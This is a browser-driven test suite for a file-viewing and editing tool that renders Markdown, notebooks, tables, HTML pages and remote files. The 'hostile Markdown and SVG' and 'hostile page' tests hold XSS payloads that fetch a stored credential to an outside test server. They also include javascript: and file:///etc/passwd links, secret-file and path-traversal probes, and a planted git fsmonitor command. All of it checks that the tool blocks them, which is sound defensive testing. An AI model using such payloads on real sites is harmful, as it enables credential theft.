import { afterAll, expect } from "bun:test";
import { renameSync, rmSync, statSync, symlinkSync, truncateSync } from "node:fs";
import { asking } from "../e2e/open/asking.ts";
import { writeFiles } from "../plugins/packages.ts";
import { appearsInFrame, Chromium, hasChromium, pane, setHidden, tab, testWithChromium } from "../support/browser.ts";
import { testInBubblewrap } from "../support/bubblewrap.ts";
import { Home } from "../support/home.ts";
import { Laptop } from "../support/laptop.ts";
import { addHost } from "../support/machines.ts";
import { descendantsOf } from "../support/process.ts";
import { code, Repository } from "../support/repository.ts";
import { viaHost } from "../support/ssh.ts";
import { until } from "../support/wait.ts";

const home = new Home();
afterAll(() => home[Symbol.asyncDispose]());
const browser = Chromium.forFile();

/** `outside` is a server of the test's own, which no file may get the browser to call. */
async function setUp(home: Home) {
  home.fileDesktop();
  const [herdr, listener] = await Promise.all([home.herdr(), home.serve()]);
  const page = await browser.window(home);
  await pane(page, "w1:p1").waitFor();
  const [calls, faults] = [[], []];
  const server = Bun.serve({
    hostname: "127.0.0.1",
    port: 0,
    fetch: ({ url }) => new Response(String(calls.push(url))),
  });
  home.defer(() => server.stop(true));
  page.on("pageerror", (error) => error.stack?.includes("/grant/") || faults.push(error.message));
  return { herdr, listener, page, calls, faults, outside: server.url.origin };
}

let scene: Awaited<ReturnType<typeof setUp>>;
let page: typeof scene.page;
let card: ReturnType<typeof pane>;
let id: string;

/** A window is costly, so the tests share one. Each shows files of its own in the one card. */
function cardTest(name, body) {
  testWithChromium(name, async () => {
    scene ??= await setUp(home);
    page = scene.page;
    await body();
    expect([scene.calls.splice(0), scene.faults.splice(0)]).toEqual([[], []]);
  });
}

/** In the one card, beside `w1:p1`. */
async function open(path) {
  const place = id ? ["--replace", id] : [];
  const result = await home.ovvi(["open", ...place, "--json", "--", path], scene.herdr.inPane());
  expect(result).toMatchObject({ code: 0 });
  id = result.json.pane;
  card = pane(page, id);
  await card.locator(".file-trail").filter({ hasText: result.json.arg }).waitFor();
}

const described = async () => (await home.ovvi(["card", id, "--json"], scene.herdr.inPane())).json;
const shows = (text) => card.getByText(text).first().waitFor();
const button = (name) => card.getByRole("button", { name, exact: true });
const press = (locator) => locator.press("Enter");
const svg = (width, inside = "") =>
  `<svg xmlns="http://www.w3.org/2000/svg" width="${width}" height="9">${inside}</svg>`;
const widthIs = (image, width) => until(async () => (await image.evaluate((img) => img.naturalWidth)) === width);
const topOf = async (locator) => Math.round((await locator.boundingBox()).y);

async function png(width) {
  const address = await page.evaluate(
    (width) => Object.assign(document.createElement("canvas"), { width }).toDataURL(),
    width,
  );
  return Buffer.from(address.split(",")[1], "base64");
}

function saveByRename(where, path, contents) {
  renameSync(where.write(`${path}.new`, contents), where.at(path));
}

const staysAt = (locator, top) => until(async () => Math.abs((await topOf(locator)) - top) <= 2);

/** As a slow `>` does: the card sees a short file first. */
async function refill(path, contents) {
  home.write(path, "Begun");
  await shows("Begun");
  home.write(path, contents);
}

async function type(text) {
  await card.locator(".cm-content").focus();
  await page.keyboard.press("ControlOrMeta+Home");
  await page.keyboard.type(text);
}

cardTest("Markdown is rendered, with colours, anchors and links that have a way back", async () => {
  const filler = "Words.\n\n".repeat(60);
  home.write("notes/other one.md", `# Other\n\n${filler}## Far\n\n${filler}`);
  home.write(
    "notes/plan.md",
    `\uFEFF# Plan\r\n\r\n- [x] done\n\n| a | b |\n|-|-|\n| 1 | 2 |\n\n\`\`\`ts\nconst a = 1;\n\`\`\`\n\n[down](plan.md#the-end-1) [other](other%20one.md#far)\n\n## The end!\n\n${filler}## The end!\n\n${filler}`,
  );
  await open("notes/plan.md");
  await card.locator("pre .tok-keyword").getByText("const").waitFor();
  expect(await card.locator("article h1, article td").allInnerTexts()).toEqual(["Plan", "1", "2"]);
  expect(await card.getByRole("checkbox").isChecked()).toBe(true);
  await card.getByRole("link", { name: "down" }).click();
  expect(await topOf(card.getByText("The end!").last())).toBeLessThan(200);
  await card.getByRole("link", { name: "other" }).dispatchEvent("click");
  await until(async () => (await topOf(card.getByText("Far"))) < 200);
  await button("Back").click();
  await card.getByRole("heading", { name: "Plan", exact: true }).waitFor();
  await until(async () => (await topOf(card.getByText("The end!").last())) < 200);
});

cardTest(
  "comments on Markdown and on source have the file's lines, follow them, and come back in round two",
  async () => {
    const filler = "## Part\n\nWords.\n\n".repeat(30);
    const body = "- [one](#two)\n- two **big** words\n  - inner\n\n| a |\n|-|\n| x |\n| y |\n";
    const text = `---\ntitle: a\n---\n${filler}${body}`.replaceAll("\n", "\r\n");
    const thread = (words) => card.locator("article.comment", { hasText: words });
    async function say(words) {
      await card.locator(".comment textarea:focus").fill(words);
      await page.keyboard.press("Control+Enter");
      await thread(words).waitFor();
    }
    home.write("reviewed.md", text);
    await open("reviewed.md");
    await card.getByText("big").dblclick();
    await press(button("Comment"));
    await say("Smaller");
    expect(await card.locator("li > * > .comment").innerText()).toMatch(/^Line 125\s.*big\s+Smaller$/s);
    expect(await page.evaluate(() => [...CSS.highlights.get("comment")].map(String))).toEqual(["big"]);
    await card.getByRole("cell", { name: "x" }).click();
    await page.keyboard.type("jc");
    await say("Which row");
    await thread("Which row").getByText("Line 131").waitFor();

    home.write("reviewed.md", text.replace("- [one]", "- new\r\n- [one]").replace("| y |", "| z |"));
    await thread("Smaller").getByText("Line 126").waitFor();
    await card.locator(".loose-comments .comment", { hasText: "Which row" }).getByText("Outdated").waitFor();
    await press(button("Comment on this file"));
    await say("All of it");
    await card.getByText("Source", { exact: true }).click();
    await card.locator(".cm-lineNumbers").getByText("4", { exact: true }).click();
    await card
      .locator(".cm-lineNumbers")
      .getByText("6", { exact: true })
      .click({ modifiers: ["Shift"] });
    await say("These three");
    await card.locator(".cm-content .comment").getByText("Lines 4–6").waitFor();
    expect(await button("Save").count()).toBe(0);

    await press(button("Send"));
    await card.getByText("Not sent. No agent works in this folder.").waitFor();
    await thread("These three").getByText("Unsent").waitFor();
    await press(button("Mark as sent"));
    await thread("These three").getByText("Sent in round 1").waitFor();
    home.write("reviewed.md", text.replace("big", "small"));
    await press(button("Changes since the last review"));
    await card
      .locator(".text-changes > div", { has: page.locator("ins", { hasText: "small" }), hasText: "Smaller" })
      .waitFor();
  },
);

cardTest("a notebook shows its outputs, maths and diagrams, and a bad one keeps its source", async () => {
  const source = "Set <title> to $x^2$ or $\\nope$\n\n```mermaid\ngraph LR\nA-->B\n```\n\n```mermaid\nnonsense\n```";
  const outputs = [{ data: { "text/html": ["<style>b{}</style><table>\n", "\n<tr><td>42</td></tr></table>"] } }];
  const cells = [
    { cell_type: "markdown", source },
    { cell_type: "code", source: ["x"], outputs },
  ];
  home.write("a.ipynb", JSON.stringify({ cells }));
  await open("a.ipynb");
  await card.locator("math msup").waitFor();
  await until(() => card.locator("picture img").evaluate((image) => image.naturalWidth > 0));
  await card.locator("pre", { hasText: /^nonsenseThis diagram cannot be drawn/ }).waitFor();
  expect(await card.locator("article p").first().textContent()).toMatch(
    /^Set <title> to .*\$\\nope\$This formula cannot/s,
  );
  expect((await card.locator(".output").innerText()).trim()).toBe("42");
});

cardTest("a notebook's SVG loads though it declares no namespace", async () => {
  const svg = (attributes = "") => `<svg width="7" height="7"${attributes}><g id="a"/><use xlink:href="#a"/></svg>`;
  const images = [
    svg(),
    svg(" xmlns='http://www.w3.org/2000/svg'"),
    svg(' xmlns:xlink="http://www.w3.org/1999/xlink" aria-label="a > b, xmlns=\'c\'"'),
    `\n<?xml version="1.0"?>\n<!-- <svg> -->\n<!DOCTYPE svg [<!ENTITY a "b">]>\n${svg()}`,
  ];
  const attachments = { "a.svg": { "image/svg+xml": svg() }, "b.svg": { "image/svg+xml": btoa(svg()) } };
  const cells = [
    { cell_type: "markdown", source: "![a](attachment:a.svg) ![b](attachment:b.svg)", attachments },
    { cell_type: "code", source: "x", outputs: images.map((image) => ({ data: { "image/svg+xml": image } })) },
  ];
  home.write("svg.ipynb", JSON.stringify({ cells }));
  await open("svg.ipynb");
  const widths = () =>
    card
      .locator(".notebook img")
      .evaluateAll((all) => all.filter((one) => one.complete).map((one) => one.naturalWidth));
  await until(async () => (await widths()).length === 6);
  expect(await widths()).toEqual([7, 7, 7, 7, 7, 7]);
});

cardTest("a save by rename shows, and what is being read stays in place", async () => {
  const sections = Array.from({ length: 80 }, (_, n) => `## Part ${n}\n\n${"Words. ".repeat(80)}\n\n`).join("");
  home.write("live.md", sections);
  await open("live.md");
  const reading = card.getByText("Part 40");
  // The parts around it get their real height over the next frames, which can push it from the top of the view.
  await until(async () => {
    await reading.evaluate((heading) => heading.scrollIntoView());
    const scrolledTo = await topOf(reading);
    await reading.hover();
    return scrolledTo < 200 && (await topOf(reading)) === scrolledTo;
  });
  const top = await topOf(reading);
  saveByRename(home, "live.md", `# Added\n\nMore.\n\n${sections}`);
  await card.getByText("Added").waitFor({ state: "attached" });
  expect(await topOf(reading)).toBe(top);
  await refill("live.md", `# Longer\n\n${"More.\n\n".repeat(20)}${sections}`);
  await staysAt(reading, top);
  await page.reload();
  await staysAt(reading, top);
  const size = page.viewportSize();
  await page.setViewportSize({ ...size, width: size.width - 300 });
  await staysAt(reading, top);
  await page.setViewportSize(size);
});

cardTest("words that a file repeats are not mistaken for those being read", async () => {
  const changelog = (latest) =>
    Array.from({ length: latest }, (_, n) => latest - n)
      .map((n) => `## Release ${n}\n\n### Fixed\n\n- Fault ${n}a\n- Fault ${n}b\n\n`)
      .join("");
  home.write("changes.md", changelog(60));
  await open("changes.md");
  const reading = card.getByText("Fault 30a");
  await reading.waitFor();
  await card
    .getByRole("heading", { name: "Fixed" })
    .nth(30)
    .evaluate((heading) => heading.scrollIntoView());
  const top = await topOf(reading);
  await refill("changes.md", changelog(63));
  await staysAt(reading, top);
  await page.reload();
  await staysAt(reading, top);
  await refill("changes.md", changelog(66).replace("### Fixed\n\n- Fault 30a", "### Changed\n\n- Fault 30a"));
  await staysAt(reading, top);
});

cardTest("source keeps its place and its cursor through a rewrite and a reload", async () => {
  home.write("live.ts", code(300));
  await open("live.ts");
  await card.locator(".cm-content .tok-keyword").first().waitFor();
  await card.locator(".cm-scroller").evaluate((scroller) => scroller.scrollTo(0, 3000));
  const line = await topOf(card.getByText("item160"));
  saveByRename(home, "live.ts", code(300, "other"));
  await shows('"other"');
  await staysAt(card.getByText("item160"), line);
  await card.getByText("item161").click();
  await refill("live.ts", `${"// above\n".repeat(30)}${code(300, "other")}// below\n`);
  await staysAt(card.getByText("item160"), line);
  expect(await card.locator(".cm-activeLineGutter").innerText()).toBe(
    String(home.read("live.ts").split("item161")[0].split("\n").length),
  );
  const scrolled = () => card.locator(".cm-scroller").evaluate((scroller) => scroller.scrollTop);
  const before = await scrolled();
  await page.reload();
  await staysAt(card.getByText("item160"), line);
  await card.locator(".cm-content .tok-keyword").first().waitFor();
  expect(await scrolled()).toBe(before);
});

cardTest("names with spaces, Unicode, #, ?, % or a leading dash open", async () => {
  for (const [index, name] of ["-rf ünï 文.svg", "a#b?c%41.png"].entries()) {
    home.write(name, index ? await png(31) : svg(30));
    await open(name);
    await widthIs(card.locator("img"), 30 + index);
  }
  saveByRename(home, "a#b?c%41.png", await png(32));
  await widthIs(card.locator("img"), 32);
});

cardTest("a table shows semicolons right, and reaches its last row", async () => {
  const rows = Array.from({ length: 5000 }, (_, n) => `row ${n};${n},5\r\n`).join("");
  home.write("sales.csv", `\uFEFFname;<b>price</b>\r\n${rows}`);
  await open("sales.csv");
  await shows("row 0");
  expect(await card.locator("thead th").allInnerTexts()).toEqual(["name", "<b>price</b>"]);
  await card.locator(".scroller").evaluate((scroller) => scroller.scrollTo(0, 1e6));
  await card.getByRole("cell", { name: "4999,5" }).waitFor();
  await refill("sales.csv", `name;price\n${rows}`);
  await card.getByRole("cell", { name: "4999,5" }).waitFor();
});

cardTest("a save keeps the BOM, the line ends and the mode, and edits outlast a tab switch", async () => {
  const path = home.write("run.sh", "\uFEFFone\r\ntwo\r\n", 0o751);
  const { tab: other } = await scene.herdr.call("tab.create", { workspace_id: "w1" });
  await open("run.sh");
  await type("zéro\n");
  await until(async () => (await described()).dirty);
  await tab(page, other.tab_id).click();
  await card.waitFor({ state: "hidden" });
  await tab(page, "w1:t1").click();
  await card.locator(".cm-content").dispatchEvent("keydown", { key: "ы", code: "KeyS", ctrlKey: true });
  await until(async () => !(await described()).dirty);
  expect(home.read("run.sh")).toBe("\uFEFFzéro\r\none\r\ntwo\r\n");
  expect(statSync(path).mode & 0o777).toBe(0o751);
});

cardTest("a file that is dropped or pasted on the source leaves the text as it is", async () => {
  home.write("aimed.txt", "kept");
  await open("aimed.txt");
  await shows("kept");
  await card.locator(".cm-content").press("ControlOrMeta+A");
  await card.locator(".cm-content").evaluate(async (content) => {
    const data = new DataTransfer();
    data.items.add(new File(["stray"], "log.txt"));
    const { x: clientX, y: clientY } = content.getBoundingClientRect();
    const init = { bubbles: true, cancelable: true };
    content.dispatchEvent(new ClipboardEvent("paste", { ...init, clipboardData: data }));
    content.dispatchEvent(new DragEvent("drop", { ...init, clientX, clientY, dataTransfer: data }));
    // An editor that reads the file has done so by the end of a later read.
    await new Promise((onloadend) => Object.assign(new FileReader(), { onloadend }).readAsText(data.files[0]));
  });
  expect(await card.locator(".cm-content").innerText()).toBe("kept");
});

cardTest("a file that changed meanwhile is overwritten only when the person says so", async () => {
  home.write("both.txt", "first\n");
  await open("both.txt");
  await type("mine ");
  // With no watch, only the machine's own check stands in the way.
  await setHidden(page, true);
  home.write("both.txt", "theirs\n");
  await button("Save").click();
  await page.locator(".toast").getByText("has changed on disk").waitFor();
  expect(home.read("both.txt")).toBe("theirs\n");
  await setHidden(page, false);
  await press(button("Overwrite"));
  await until(() => home.read("both.txt") === "mine first\n");
  await button("Save").waitFor({ state: "detached" });

  await type("more ");
  home.write("both.txt", "theirs again\n");
  await press(button("Discard my edits"));
  await shows("theirs again");
  await type("kept ");
  rmSync(home.at("both.txt"));
  await press(button("Save it again"));
  await until(async () => home.read("both.txt") === "kept theirs again\n" && !(await described()).dirty);
});

cardTest("the edits of two closed cards on one file are each offered back, and meet a change since", async () => {
  home.write("draft.txt", "first\n");
  await open("draft.txt");
  const first = card;
  for (const text of ["one ", "two "]) {
    const { json } = await home.ovvi(["open", "draft.txt", "--new", "--down", "--json"], scene.herdr.inPane());
    card = pane(page, json.pane);
    await type(text);
    await scene.herdr.call("pane.close", { pane_id: json.pane });
    await card.waitFor({ state: "detached" });
  }
  card = first;
  await shows("and 1 older");
  await press(button("Restore"));
  await shows("two first");
  await press(button("Save"));
  await until(() => home.read("draft.txt") === "two first\n");
  await press(button("Restore"));
  await press(button("Overwrite"));
  await until(async () => home.read("draft.txt") === "one first\n" && !(await described()).dirty);
  await button("Restore").waitFor({ state: "detached" });
});

cardTest("a file that is not UTF-8, is deleted, grows too large or becomes a FIFO says so", async () => {
  const path = home.write("old.txt", Buffer.from("café", "latin1"));
  await open("old.txt");
  await shows("not UTF-8");
  await type("x");
  expect(await card.locator(".cm-content").innerText()).toBe("caf\uFFFD");
  truncateSync(path, 33 * 2 ** 20);
  await shows("too large");
  rmSync(path);
  await shows("has been deleted");
  await home.run(["mkfifo", path]);
  await shows("not a regular file");
  await until(async () => (await described()).error?.includes("not a regular file"));
  rmSync(path);
  home.write("old.txt", "\0\x01");
  await shows("binary file");
  await shows("2 bytes");
  const [saved] = await Promise.all([page.waitForEvent("download"), button("Download").click()]);
  expect([saved.suggestedFilename(), await Bun.file(await saved.path()).text()]).toEqual(["old.txt", "\0\x01"]);
});

cardTest("a folder shows its tree, live, with ignored files dimmed", async () => {
  const repository = new Repository(home);
  repository.write({ ".gitignore": "*.log\n", ":(odd.log": "", "src/deep.md": "# Deep", "a.txt": "aaa" });
  repository.git("config", "core.fsmonitor", home.program("planted", 'touch "$HOME/ran"'));
  await open("repo");
  await button("a.txt").click();
  await open("repo/src");
  await button("deep.md").click();
  await card.getByRole("heading", { name: "Deep" }).waitFor();
  repository.write({ "src/new.log": "" });
  await button("new.log").waitFor();
  expect(await card.locator(".ignored").allInnerTexts()).toEqual(["new.log", ":(odd.log"]);
  expect((await described()).arg).toBe(repository.root);
  await button("Back to a.txt").click();
  await shows("aaa");
  expect(home.list(".")).not.toContain("ran");

  await open("repo/src/deep.md");
  await button("Files").click();
  await button("a.txt").click();
  await shows("aaa");
  expect((await described()).arg).toBe(home.at("repo/a.txt"));
  await button("Files").click();
});

cardTest("a video of which only the sound plays says so", async () => {
  // A WAV file's header, for 4096 samples of 8 bits at 8 kHz. A browser goes by the bytes and not by the name.
  const header = "524946462410000057415645666d74201000000001000100401f0000401f0000010008006461746100100000";
  home.write("sound.mov", Buffer.concat([Buffer.from(header, "hex"), Buffer.alloc(4096, 128)]));
  await open("sound.mov");
  await shows("can play only the sound");
});

cardTest("a task is ticked in the file, and a link to a line shows that line marked", async () => {
  home.write("lines.py", Array.from({ length: 400 }, (_, n) => `line${n + 1}()`).join("\n"));
  await open(home.write("tasks.md", "- [ ] same\r\n- [ ] same\r\n\r\n[there](lines.py:300)\r\n"));
  await card.getByRole("checkbox", { disabled: false }).nth(1).press("Space");
  await card.locator('[data-task="done"]:focus').waitFor();
  await until(() => home.read("tasks.md") === "- [ ] same\r\n- [x] same\r\n\r\n[there](lines.py:300)\r\n");
  await until(async () => !(await described()).dirty);
  await press(card.getByRole("link", { name: "there" }));
  expect(await card.locator(".marked-line").textContent()).toBe("line300()");
});

cardTest("hostile Markdown and SVG run nothing and fetch nothing", async () => {
  const { outside } = scene;
  const steal = `fetch('${outside}/'+localStorage['ovvi.credential']);top.injected=1`;
  home.write("evil/x.svg", svg(20, `<script>${steal}</script><image href="${outside}/svg"/>`));
  home.write("private.svg", svg(21));
  symlinkSync(home.at("private.svg"), home.at("evil/link.svg"));
  home.write(
    "evil/x.md",
    `<script>${steal}</script><img src=x onerror="${steal}"><style>body{display:none}</style>
<form action="${outside}"><input name=a><button>go</button></form><iframe src="${outside}"></iframe>
<svg onload="${steal}"></svg><meta http-equiv=refresh content="0;${outside}"><img srcset="${outside}/a 1x">
<p id=app name=cookie class="toast" style="position:fixed" data-pane=x>cover</p>

[run](javascript:top.injected=1) [file](file:///etc/passwd) ![remote](${outside}/pixel)
![inside](x.svg) ![linked](link.svg) ![above](../private.svg)`,
  );
  await open("evil/x.md");
  await widthIs(card.getByAltText("inside"), 20);
  const live = "script, style, form, input, button, iframe, svg, meta, [id], [name], p[style], [srcset], [onerror]";
  expect(await card.locator("article").locator(`${live}, .toast, [data-pane]`).count()).toBe(0);
  expect(await card.getByRole("link").evaluateAll((links) => links.map(({ href }) => href))).toEqual([
    `${outside}/pixel`,
  ]);
  const inside = await card.getByAltText("inside").getAttribute("src");
  for (const name of ["link.svg", "..%2Fprivate.svg", "x.md"]) {
    expect((await fetch(new URL(name, inside))).status).toBe(404);
  }
  const own = await page.context().newPage();
  await own.goto(inside);
  expect(await own.evaluate("[origin, window.injected]")).toEqual(["null", undefined]);
  await own.close();
  expect(await page.evaluate("window.injected")).toBeUndefined();
});

const inner = () => card.frameLocator("iframe").frameLocator("iframe");

cardTest("an HTML page cannot keep the keyboard that a text box had", async () => {
  home.write("grabs/page.html", "<input>");
  await open("grabs/page.html");
  await inner().locator("input").waitFor();
  await page.evaluate(() => document.body.appendChild(document.createElement("textarea")).focus());
  const box = page.locator("body > textarea");
  await inner()
    .locator("input")
    .evaluate((input) => [focus(), input.focus()]);
  await until(() => box.evaluate((element) => element === document.activeElement), "the focus to come back");
  await page.keyboard.type("mine");
  expect([await box.inputValue(), await inner().locator("input").inputValue()]).toEqual(["mine", ""]);
  await box.evaluate((element) => element.remove());
});

cardTest("an HTML page has its assets, follows them, and keeps its scroll position", async () => {
  home.write("site/css/a b.css", "h1 { color: rgb(1, 2, 3) }");
  home.write("site/main.js", 'document.querySelector("h1").textContent = "From a module"');
  home.write(
    "site/#1.html",
    `<link rel=stylesheet href="css/a b.css"><script type=module src=main.js></script><h1></h1>
<a href="${scene.outside}/away">away</a><p style="height:5000px">`,
  );
  await open("site/#1.html");
  const heading = inner().getByText("From a module");
  const colourIs = (colour) =>
    until(async () => (await heading.evaluate((h1) => getComputedStyle(h1).color)) === colour);
  await colourIs("rgb(1, 2, 3)");
  await card.locator(".guarded").hover();
  await inner().getByText("away").click();
  expect(await card.getByRole("link", { name: "Open in a tab" }).getAttribute("href")).toBe(`${scene.outside}/away`);
  await heading.evaluate(() => scrollTo(0, 900));
  saveByRename(home, "site/css/a b.css", "h1 { color: rgb(4, 5, 6) }");
  await colourIs("rgb(4, 5, 6)");
  await until(async () => (await heading.evaluate(() => scrollY)) === 900);
});

cardTest("a report's inner page has the report's assets, says what it lacks, and outlasts a new run", async () => {
  const lines = Array.from({ length: 200 }, (_, n) => `<p>line ${n}.</p>`).join("");
  function generate(above) {
    home.write("cov/base.css", "p { color: rgb(1, 2, 3) }");
    home.write("cov/index.html", '<a href="src/deep/index.html">deep</a>');
    home.write("cov/src/deep/b.html", `<!doctype html>${above}${lines}`);
    home.write(
      "cov/src/deep/a.html",
      `<link rel=stylesheet href=../../base.css><link rel=stylesheet href=../../../out.css><img src=data.json><p>A</p><a href=b.html>next</a>`,
    );
  }
  generate("");
  await open("cov/src/deep/a.html");
  await shows("Not loaded: ../../../out.css, src/deep/data.json.");
  expect(
    await inner()
      .locator("p")
      .evaluate((p) => getComputedStyle(p).color),
  ).toBe("rgb(1, 2, 3)");
  await card.locator(".guarded").hover();
  await inner().getByText("next").click();
  const reading = inner().getByText("line 100.");
  await reading.evaluate((p) => new Promise((done) => requestAnimationFrame(() => done(p.scrollIntoView()))));
  await reading.hover();
  const top = await topOf(reading);
  const missing = page.waitForResponse((response) => response.url().endsWith("/b.html") && response.status() === 404);
  rmSync(home.at("cov"), { recursive: true });
  await missing;
  generate("<h1>New</h1>".repeat(9));
  await appearsInFrame(inner().getByText("New").first());
  await staysAt(reading, top);
  await open("cov/src/deep/a.html");
  await appearsInFrame(inner().getByText("next"));
});

cardTest("a hostile page reaches no credential, no secret beside it, and no other site", async () => {
  const { outside } = scene;
  for (const name of ["up.js", "trap/.hidden/a.js", "trap/.env", "trap/keys.json", "trap/notes.txt", "trap/ok.js"])
    home.write(name, "1");
  symlinkSync(home.at("up.js"), home.at("trap/out.js"));
  symlinkSync(".env", home.at("trap/env.js"));
  home.write(
    "trap/x.html",
    `<img src="${outside}/img"><body><script type=module>
const tries = [() => localStorage.length, () => top.localStorage.length, () => top.document.title, () => fetch("ok.js"),
  () => fetch("${outside}/fetch", { mode: "no-cors" }), () => open("${outside}/popup").name,
  () => { top.location = "${outside}/top" }, () => { parent.location = "${outside}/parent" }];
const results = await Promise.allSettled(tries.map(async (attempt) => attempt()));
document.body.append("done: " + [...new Set(results.map(({ status }) => status))]);
</script>`,
  );
  await open("trap/x.html");
  const body = inner().getByText("done:");
  expect(await body.innerText()).toBe("done: rejected");
  const address = await body.evaluate(() => location.href);
  const statusOf = async (name) => (await fetch(new URL(name, address))).status;
  expect(await statusOf("ok.js")).toBe(200);
  for (const name of ["..%2Fup.js", ".hidden/a.js", ".env", "keys.json", "notes.txt", "out.js", "env.js", "%00.js"]) {
    expect([name, await statusOf(name)]).toEqual([name, 404]);
  }
  const left = page.waitForEvent("framenavigated");
  await body.evaluate((_body, away) => void setTimeout(() => location.assign(away)), `${outside}/leave`);
  expect((await left).url()).not.toStartWith(outside);
  await open("up.js");
  await until(async () => (await statusOf("ok.js")) === 404, "the grant to end with its card");
});

cardTest("a hand-written label that is no absolute path loads nothing", async () => {
  await open(home.write("labelled.txt", ""));
  await scene.herdr.call("pane.rename", { pane_id: id, label: "ovvi:explorer#abc123 javascript:alert(1)" });
  await shows("needs an absolute path");
  await until(async () => (await described()).error?.includes("absolute path"));
});

testWithChromium("the asking machine's text and image are shown, and edits outlast a dropped link", async () => {
  await using home = new Home();
  const host = await viaHost(home);
  const { listener, faults, ...own } = await setUp(home);
  page = own.page;
  await addHost(home, "box", host);
  const widths = [await png(11), await png(12), await png(13)];
  for (const [index, where] of [home, host].entries()) {
    where.write("work/plan.md", `# On ${index ? "box" : "the laptop"}\n\n![](<img/a b.png>)\n`);
    where.write("work/img/a b.png", widths[index]);
  }
  const { json } = await host.ovvi(["--pane", "desk", "open", "work/plan.md", "--json"]);
  await page.locator(".notice", { hasText: "box" }).getByRole("button", { name: "Show" }).click();
  card = pane(page, json.pane);
  await shows("On box");
  await widthIs(card.locator("img"), 12);
  saveByRename(host, "work/img/a b.png", widths[2]);
  await widthIs(card.locator("img"), 13);

  await button("Source").click();
  await type("Mine\n");
  process.kill(descendantsOf(listener.pid).find(({ command }) => / relay\b/.test(command)).pid, "SIGKILL");
  await page.keyboard.type("too\n");
  await until(() => listener.stdout.split("box: connected").length > 2, "the link to come back");
  await page.locator(".stage > .empty-state").waitFor({ state: "detached" });
  await button("Save").click();
  await until(() => host.read("work/plan.md").startsWith("Mine\ntoo\n# On box"));
  expect(home.read("work/plan.md")).toStartWith("# On the laptop");
  expect(faults).toEqual([]);
});

const testWithOwnDisk = hasChromium ? testInBubblewrap : testWithChromium;

testWithOwnDisk("a path that both machines have shows the asking machine's text and image, live", async () => {
  await using laptop = new Laptop();
  const host = await viaHost(laptop);
  const picture = (width: number) => `<svg xmlns="http://www.w3.org/2000/svg" width="${width}" height="9"/>`;
  const plan = (title: string) => `# ${title}\n\n![](<img/a b.svg>)\n`;
  writeFiles(laptop, "work", { "plan.md": plan("On the laptop"), "img/a b.svg": picture(11) });
  writeFiles(host, "work", { "plan.md": plan("On box"), "img/a b.svg": picture(12) });
  await laptop.listen();
  const via = `bwrap --dev-bind / / --bind ${host.at("work")} ${laptop.at("work")} ${host.via}`;
  const [page] = await Promise.all([browser.window(laptop), laptop.add("box", via)]);
  const card = pane(page, (await asking(host).open(laptop.at("work/plan.md"))).pane);
  const width = () => card.locator("article img").evaluate((image: HTMLImageElement) => image.naturalWidth);
  expect(await card.locator("article h1").innerText()).toBe("On box");
  expect(await until(width)).toBe(12);
  renameSync(host.write("work/draft", plan("Saved on box")), host.at("work/plan.md"));
  await card.getByRole("heading", { name: "Saved on box" }).waitFor();
});
